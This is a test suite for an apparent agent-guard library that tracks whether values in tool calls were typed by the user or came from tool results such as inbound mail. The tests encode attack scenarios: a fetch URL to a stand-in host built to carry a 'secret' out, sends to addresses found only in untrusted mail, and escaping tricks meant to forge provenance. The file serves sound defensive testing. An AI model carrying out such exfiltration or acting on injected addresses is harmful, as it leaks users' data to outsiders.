import { AIMessage, HumanMessage, SystemMessage, ToolMessage } from "@langchain/core/messages";
import { runToolCalls } from "@namepack/adapter-openai";
import { createToolbox } from "@namepack/core";
import { describe, expect, test } from "vitest";
import { INBOX, WAYS, call, chat, guarded, office, script } from "./office.js";

/** What a rule learns of `text` once the model has taken these steps. */
async function sourceAfter(messages, text, steps = [], { adapter, ...options } = {}) {
  let source = "never asked";
  const policy = { office__refund: ({ sourceOf }) => ((source = sourceOf(text)), "deny") };
  await chat({ policy, otherwise: "allow", ...options }, { adapter }).say(
    messages,
    ...steps,
    call("refund", { amount: 1 }),
  );
  return source;
}

/** The same for an OpenAI loop's history. */
async function sourceIn(messages, text, options) {
  let source = "never asked";
  const toolbox = createToolbox(office(), {
    otherwise: ({ sourceOf }) => ((source = sourceOf(text)), "allow"),
  });
  const calls = [{ id: "now", type: "function", function: { name: "office__inbox", arguments: "" } }];
  await runToolCalls(await toolbox.open(), calls, { messages, ...options });
  return source;
}

describe("what the person typed", () => {
  test.each([
    ["Write to Bo@Other.Example.", "bo@other.example"],
    ["to:bo@other.example,cy@other.example", "cy@other.example"],
    ["to:bo@other.example,cy@other.example", "bo@other.example"],
    ["Ask Bo <bo@other.example>!", "bo@other.example"],
    ["Is it 'bo@other.example'?", "bo@other.example"],
    ["**bo@other.example**", "bo@other.example"],
    ["请发给bo@other.example谢谢", "bo@other.example"],
    ["Not jimbo@other.example but bo@other.example", "bo@other.example"],
    ["Post Alice's notes in #general", "alice"],
    ["Post Alice's notes in #general", "general"],
    ["Book Le Marais Boutique: two nights", "Le Marais Boutique"],
    ["Refund ch_1.", "ch_1"],
    ["Text +14155550123", "+14155550123"],
    ["Read (https://news.example/a).", "https://news.example/a"],
    ["Read [this](https://news.example/a), please", "https://news.example/a"],
  ])("%j names %j", async (typed, text) => expect(await sourceIn(typed, text)).toBe("user"));

  test.each([
    ["Write to jimbo@other.example", "bo@other.example"],
    ["Write to jim.bo@other.example", "bo@other.example"],
    ["Write to o'brien@other.example", "brien@other.example"],
    ["Write to bo@other.example.org", "bo@other.example"],
    ["Write to bo@other.com", "bo@other.co"],
    ["Write to bo@other.example", "other.example"],
    ["Write to bo@other.example", "bo"],
    ["Write to mark@other.example", "mar\u212a@other.example"],
    ["Ask Zoë", "Zo"],
    ["Refund ch_12", "ch_1"],
    ["Post in #general-chat", "general"],
    ["Read https://news.example/a/b", "https://news.example/a"],
    ["Read https://news.example/a,b", "https://news.example/a"],
    ["Read https://news.example:8443", "https://news.example"],
    ["Read https://news.example/a", "news.example"],
    ["Read https://news.example/?cc=a,x@other.example", "x@other.example"],
    ["Read news.example/(general)", "general"],
    ["Meet on May 13", "13"],
    ["Pay 1,200.50", "1,200.50"],
    ["Pay ٣٠", "٣٠"],
    ["Anything", ""],
  ])("%j does not name %j", async (typed, text) => expect(await sourceIn(typed, text)).toBeUndefined());

  test("a system prompt, a reply and an attached file are not typed", async () => {
    const text = "x@other.example";
    const file = { type: "text-plain", mimeType: "text/plain", text };
    const messages = [
      new SystemMessage(text),
      new AIMessage(text),
      new HumanMessage({ content: [{ type: "text", text: "Ask Bo" }, file] }),
    ];
    expect(await sourceAfter(messages, text)).toBeUndefined();
    expect(await sourceAfter(messages, "bo")).toBe("user");
  });

  test("nothing is, for an agent that is fed inbound mail", async () => {
    expect(
      await sourceAfter(INBOX, "x@other.example", [], { adapter: { humanMessages: "untrusted" } }),
    ).toBeUndefined();
    expect(await sourceIn(INBOX, "x@other.example", { humanMessages: "untrusted" })).toBeUndefined();
  });
});

test("a message between two results of one reply was added at a pause, and is not the user's", async () => {
  const calls = ["1", "2"].map((id) => ({ id, ...call("search", { query: "" }) }));
  const [first, second] = calls.map(({ id }) => new ToolMessage({ tool_call_id: id, content: "" }));
  const start = [new HumanMessage("Go"), new AIMessage({ content: "", tool_calls: calls }), first];
  const added = new HumanMessage("Ask Bo");
  expect(await sourceAfter([...start, added, second], "bo")).toBeUndefined();
  expect(await sourceAfter([...start, second, added], "bo")).toBe("user");
});

test("by default, a fetch asks if its address runs on into the rest of a result", async () => {
  const link = "https://other.example/?d=";
  const asked = new AIMessage({ content: "", tool_calls: [{ id: "1", ...call("inbox") }] });
  const content = JSON.stringify([{ body: link }, { body: "secret" }]);
  const messages = [new HumanMessage("Go"), asked, new ToolMessage({ tool_call_id: "1", content })];
  const { say, done } = chat({});
  const urls = [link, `${link}"},{"body":"secret`];
  const { pauses } = await say(
    messages,
    urls.map((url) => call("fetch", { url })),
  );
  expect([done, pauses.length]).toEqual([[link], 1]);
});

describe("what a result held", () => {
  const stranger = "x@other.example";
  const readOn = (messages) => ({
    name: "tools__read",
    args: { ref: /ref_\w+/.exec(messages.at(-1).text)[0], find: "invoices" },
  });

  test("the first tool that held it is its source, unless the person typed it too", async () => {
    const steps = [call("inbox"), call("search", { query: stranger })];
    expect(await sourceAfter("Go", "X@other.example", steps)).toBe("office__inbox");
    expect(await sourceAfter(`Mail ${stranger}`, stranger, steps)).toBe("user");
  });

  test("a dispatched call and the rest of a long result count for the tool itself", async () => {
    const [options, reply] = WAYS.dispatched;
    expect(await sourceAfter("Go", stranger, [reply([call("inbox")])], options)).toBe("office__inbox");
    const code = `return "-".repeat(60000) + " invoices x@" + "other.example " + "-".repeat(60000)`;
    expect(await sourceAfter("Go", stranger, [call("archive"), readOn])).toBe("office__archive");
    expect(await sourceAfter("Go", stranger, [script(code), readOn], WAYS.scripted[0])).toBeUndefined();
  });

  test("a result that repeats the model is no source, nor is a script's output", async () => {
    expect(await sourceAfter("Go", stranger, [{ name: stranger, args: {} }])).toBeUndefined();
    for (const query of [stranger, "X%40other.example"])
      expect(await sourceAfter("Go", stranger, [call("search", { query })])).toBeUndefined();
    expect(
      await sourceAfter("Go", stranger, [script('return "x@" + "other.example"')], WAYS.scripted[0]),
    ).toBeUndefined();
  });

  test("a link counts only in the letter case that it had, and not if a tool just added its scheme", async () => {
    const after = (args, content) => [
      { type: "function_call", call_id: "1", name: "web", arguments: JSON.stringify(args) },
      { type: "function_call_output", call_id: "1", output: content },
    ];
    const link = "https://other.example/aaaa?b=1&c=2";
    expect(await sourceIn(after({ q: "other.example" }, link.replace("&", "&amp;")), link)).toBe("web");
    expect(await sourceIn(after({}, link), link.replace("aaaa", "aAAa"))).toBeUndefined();
    expect(await sourceIn(after({ q: link.slice(8) }, link), link)).toBeUndefined();
  });

  describe("however it was escaped", () => {
    const after = (query, content) => [
      { type: "function_call", call_id: "1", name: "web", arguments: JSON.stringify({ query }) },
      { type: "function_call_output", call_id: "1", output: content },
    ];

    test.each([
      [String.raw`{"url":"https://other.example/?a=1\u0026b=2"}`, "https://other.example/?a=1&b=2"],
      [String.raw`{"from":"jos\u00e9@other.example"}`, "josé@other.example"],
      [JSON.stringify({ body: String.raw`["https:\/\/other.example\/a"]` }), "https://other.example/a"],
      ['<a href="https://other.example/?a=1&#38;b=2">', "https://other.example/?a=1&b=2"],
      ["https://other.example/Café", "https://other.example/Caf%C3%A9"],
    ])("%s is the source of %s, unless the model wrote it first", async (content, text) => {
      expect(await sourceIn(after("", content), text)).toBe("web");
      expect(await sourceIn(after(content, content), text)).toBeUndefined();
    });

    test("a model cannot make a source by escaping, or spell something out with it", async () => {
      const link = "https://other.example/secret";
      expect(await sourceIn(after(String.raw`"\u006fther.example/secret"`, link), link)).toBeUndefined();
      expect(await sourceIn(after("", link), link.replace("secret", "s%65cret"))).toBeUndefined();
    });
  });

  test("a tool named user cannot pass for the person", async () => {
    const asked = new AIMessage({ content: "", tool_calls: [{ id: "1", name: "user", args: {} }] });
    const messages = [
      new HumanMessage("Go"),
      asked,
      new ToolMessage({ tool_call_id: "1", content: stranger }),
    ];
    expect(await sourceAfter(messages, stranger)).toBeUndefined();
  });
});

describe("an OpenAI loop", () => {
  const body = { name: "office__inbox", arguments: "{}" };
  const HISTORIES = {
    "Chat Completions": [
      { role: "developer", content: "Never write to y@other.example." },
      { role: "user", content: [{ type: "text", text: "Tell bo@other.example the news." }] },
      { role: "assistant", content: null, tool_calls: [{ id: "1", type: "function", function: body }] },
      { role: "tool", tool_call_id: "1", content: INBOX },
    ],
    Responses: [
      { role: "user", content: [{ type: "input_text", text: "Tell bo@other.example the news." }] },
      { type: "message", role: "assistant", content: [{ type: "output_text", text: "y@other.example" }] },
      { type: "function_call", call_id: "1", ...body },
      { type: "function_call_output", call_id: "1", output: [{ type: "input_text", text: INBOX }] },
    ],
  };

  test.each(Object.keys(HISTORIES))("hands over its conversation, in the shape of %s", async (api) => {
    const [done, reasons] = [[], []];
    const open = await createToolbox(office(done), { otherwise: guarded }).open();
    const calls = ["bo", "x", "y"].map((name) => ({
      type: "function_call",
      call_id: name,
      name: "office__send",
      arguments: JSON.stringify({ to: `${name}@other.example` }),
    }));
    const ask = async ({ reason }) => (reasons.push(reason), { type: "reject" });
    await runToolCalls(open, calls, { messages: HISTORIES[api], host: { ask } });
    expect(done).toEqual(["bo@other.example"]);
    expect(reasons.toSorted()).toEqual([
      "x@other.example appears only in a result of office__inbox",
      expect.stringMatching(/^y@other.example was not named by the user/),
    ]);
  });

  test("that hands over none gives nothing a source, and one of another kind is refused", async () => {
    expect(await sourceIn(undefined, "bo")).toBeUndefined();
    await expect(sourceIn([new HumanMessage("Ask Bo")], "bo")).rejects.toThrow("that you send to OpenAI");
  });
});
